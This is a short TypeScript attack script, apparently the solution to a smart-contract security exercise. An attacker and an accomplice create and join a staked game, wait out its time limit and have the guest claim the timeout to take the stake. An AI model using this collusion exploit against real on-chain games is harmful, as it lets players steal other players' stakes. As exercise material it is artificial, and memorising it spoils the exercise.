import { ZeroAddress } from "ethers";
import type { EthereumScene } from "../../packages/exercises/src/attacks/ethereum.ts";

export async function attack({ game, attacker, accomplice, wait }: EthereumScene): Promise<void> {
  const key = { host: attacker.address, stake: 1n, timeLimit: 60, salt: 0n };
  await game.getFunction("create")(key.timeLimit, ZeroAddress, key.salt, { value: key.stake });
  await game.connect(accomplice).getFunction("join")(key, { value: key.stake });
  // The host is to move, so it is the guest who may claim the timeout.
  await wait(key.timeLimit);
  await game.connect(accomplice).getFunction("timeout")(key);
}
